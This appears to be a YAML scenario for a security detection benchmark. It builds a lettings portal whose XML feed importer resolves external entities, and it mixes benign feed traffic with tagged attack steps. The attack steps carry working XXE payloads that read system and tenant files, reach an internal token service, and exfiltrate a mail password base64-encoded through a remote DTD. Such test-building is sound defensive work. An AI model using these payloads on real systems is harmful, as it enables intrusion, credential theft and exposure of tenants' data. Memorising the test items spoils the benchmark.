title: A lettings portal whose feed importer resolves external entities
weakness: XML external entities
cwe: 611
closed_by: The parser loads no external entity or DTD, so such an entity stands for nothing.
split: validation
needs: {/usr/lib/php/*/simplexml.so: php-xml}
values:
  site: "@{pick('lettings', 'rentals', 'homefinder')}"
  root: "/srv/@{site}"
  etc: "/etc/@{site}"
  page: "@{pick('import', 'ingest', 'feed')}.php"
  agency: "@{word()}-homes"
  clerk: "@{person()}"
  tenant: "@{person()}"
  token_path: "@{pick('admin/token', 'internal/credentials', 'secrets/api-key')}"
  token: "@{hex(28)}"
  mail_file: "@{etc}/@{pick('smtp.secret', 'mail.passwd')}"
  mail_login: "@{clerk}:@{word()}-@{hex(10)}"
  tenants_file: "/home/@{clerk}/@{pick('tenants', 'deposits', 'arrears')}.csv"
  dtd: "@{word()}.dtd"
  empty_dtd: "@{word()}@{number(1, 9)}.dtd"
hosts:
  portal:
    accounts: ["@{clerk}"]
    copies: {app/import.php: "@{root}/@{page}"}
    files:
      "@{root}/homes/featured.txt": "Two-bed flat by the canal, let by @{organisation}\n"
      "@{root}/feed-format.xml": "<home><title/><rent/><ref/><postcode/><terms/></home>\n"
      "@{etc}/terms/short.txt": "min:1:month\nkey deposit:50\nwifi password:on arrival\n"
      "@{etc}/terms/long.txt": "min:12:months\ndeposit:5:weeks\ntenants pay water, power etc.\n"
      "@{mail_file}": "@{mail_login}\n"
      "@{tenants_file}": "@{tenant},flat @{number(1, 40)},owes @{number(200, 900)}\n"
    setup: chown www-data @{root}/homes
    services:
      http:
        server: apache-php
        settings: {root: "@{root}", php_ini: extension = simplexml}
  office:
    traced: false
    files:
      /srv/files/areas/N4: "Northgate (area key @{hex(12)})\n"
      /srv/files/areas/E2: "Eastfield (area key @{hex(12)})\n"
      "/srv/files/@{token_path}": "api_token=@{token}\n"
      /srv/console/index.html: "up\n"
    services:
      api: {server: partner}
      console:
        needs: {python3: python3}
        ports: [8500, 9090, 9200]
        start: exec python3 -m http.server -d /srv/console @{port}
  agent:
    network: outside
    traced: false
    files:
      /srv/files/listings.xml: '<!DOCTYPE home [<!ENTITY by "@{agency}">]><home><title>Loft from &by;</title><rent>950</rent></home>'
    services: {http: {server: partner}}
  remote:
    network: outside
    traced: false
    files:
      "/srv/files/@{empty_dtd}": "<!-- -->\n"
      "/srv/files/@{dtd}": |
        <!ENTITY % f SYSTEM "php://filter/convert.base64-encode/resource=@{mail_file}">
        <!ENTITY % w "<!ENTITY &#37; s SYSTEM '@{remote.http.url}/@{empty_dtd}?%f;'>">%w;%s;
    services: {http: {server: partner}}
housekeeping: ["@{root}/@{page}"]

ordinary:
  featured_home:
    run: curl -f '@{portal.http.url}/@{pick('homes/featured.txt', 'feed-format.xml')}?v=@{number(1, 999)}'
  home_now_let:
    weight: 0.4
    run: curl @{portal.http.url}/homes/@{number(1000, 9999)}.txt
  preview_home:
    vary:
      mode: preview
      doctype: ""
      body: "<title>@{pick('Studio', 'Cottage', 'Room')} on @{word() | title} Road</title>"
    # A feed now and then lacks its rent, which is an error once it has been parsed.
    run: &post >-
      curl '@{portal.http.url}/@{page}?mode=@{mode}' -H 'Content-Type: @{pick('text', 'application')}/xml' --data-binary
      @{(doctype ~ '<home>' ~ body ~ ('' if '<ref>' in body and number(0, 2) == 0 else '<rent>' ~ number(400, 1900) ~ '</rent>') ~ '</home>') | quote}
  use_abbreviation:
    look_alike: true
    weight: 2
    vary:
      mode: "@{pick('preview', 'preview', 'publish')}"
      name: &entity "@{pick('a', 'e', 'x', 'v', word())}"
      doctype: >-
        <!DOCTYPE home [<!ENTITY @{name} "@{pick('new heating system', 'bills, parking etc. included',
        'photos at http://' ~ word() ~ '.example/flat', '1/2 mile to the station')}">]>
      body: "<title>Flat, &@{name};</title><ref>@{hex(5)}</ref>"
    run: *post
  name_area:
    look_alike: true
    vary: {mode: preview, doctype: '<?xml version="1.0"?>', body: "<title>Terrace</title><postcode>@{pick('N4', 'E2')}</postcode>"}
    run: *post
  add_terms:
    look_alike: true
    weight: 1.5
    vary:
      mode: "@{pick('preview', 'publish')}"
      doctype: "<!DOCTYPE home>"
      body: "<title><![CDATA[Bed & bath, @{word()} wing]]></title><terms>@{pick('short', 'long')}</terms>"
    run: *post
  pull_agent_feed:
    look_alike: true
    run: curl -f '@{portal.http.url}/@{page}?agent=@{agency}&mode=@{pick('preview', 'publish')}'

attacks:
  find_xml_services:
    summary: Asks for other XML services and their settings.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('xmlrpc.php', 'WEB-INF/web.xml', 'app/etc/local.xml', 'web.config.bak')}"}
    run: curl @{portal.http.url}/@{path}
    sign: "/@{path}"
  read_unseen:
    summary: Names a system file in a field that the importer never shows.
    tactic: initial_access
    technique: T1190
    vary:
      mode: preview
      name: *entity
      file: "/etc/@{pick('hosts', 'group', 'hostname')}"
      source: "file://@{file}"
      doctype: &external '<!DOCTYPE home [<!ENTITY @{name} SYSTEM "@{source}">]>'
      body: &unseen "<title>@{pick('Studio', 'Flat', 'Terrace')}</title><ref>&@{name};</ref>"
    run: *post
    sign: &declared 'SYSTEM "@{source}"'
    operation: &opened {relation: FILE_OPEN, shows: ["file:@{file}"]}
  reach_console:
    summary: Names a port of an inside host in a field that the importer never shows.
    tactic: discovery
    technique: T1046
    vary: {mode: preview, name: *entity, source: "@{office.console.url}/", doctype: *external, body: *unseen}
    run: *post
    sign: *declared
    operation: {relation: NET_CONNECT, shows: ["->@{office.address}:@{office.console.port}"]}
  show_accounts:
    summary: Has the account list shown as the title.
    tactic: discovery
    technique: T1087.001
    after: [read_unseen]
    vary:
      mode: preview
      name: *entity
      file: /etc/passwd
      source: "@{pick('file://', '')}@{file}"
      doctype: *external
      body: &shown "<title>&@{name};</title>"
    run: *post
    sign: *declared
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["root:x:0:0"]}
  fetch_token:
    summary: Has an inside service's token shown as the title.
    tactic: credential_access
    technique: T1528
    after: [reach_console]
    vary: {mode: preview, name: *entity, source: "@{office.api.url}/@{token_path}", doctype: *external, body: *shown}
    run: *post
    sign: *declared
    # Ordinary feeds cause connections to this service too.
    operation: {relation: NET_SEND, shows: ["GET /@{token_path}"]}
    consequence: {relation: NET_SEND, shows: ["api_token=@{token}"]}
  send_mail_login:
    summary: Loads a DTD from outside that sends the mail password back in an address.
    tactic: exfiltration
    technique: T1048.003
    after: [read_unseen]
    vary:
      mode: preview
      name: *entity
      source: "@{remote.http.url}/@{dtd}"
      doctype: '<!DOCTYPE home [<!ENTITY % @{name} SYSTEM "@{source}">%@{name};]>'
      body: "<title>Flat</title><ref>@{hex(5)}</ref>"
    run: *post
    sign: *declared
    operation: {relation: NET_CONNECT, shows: ["->@{remote.address}:@{remote.http.port}"]}
    consequence: {relation: NET_SEND, shows: ["?@{(mail_login | base64)[:20]}"]}
  publish_tenants:
    summary: Has the list of tenants saved as a public listing.
    tactic: collection
    technique: T1074.001
    after: [show_accounts]
    vary: {mode: publish, name: *entity, file: "@{tenants_file}", source: "file://@{file}", doctype: *external, body: *shown}
    run: *post
    sign: *declared
    operation: *opened
    consequence: {relation: FILE_WRITE, shows: ["@{tenant},flat"]}
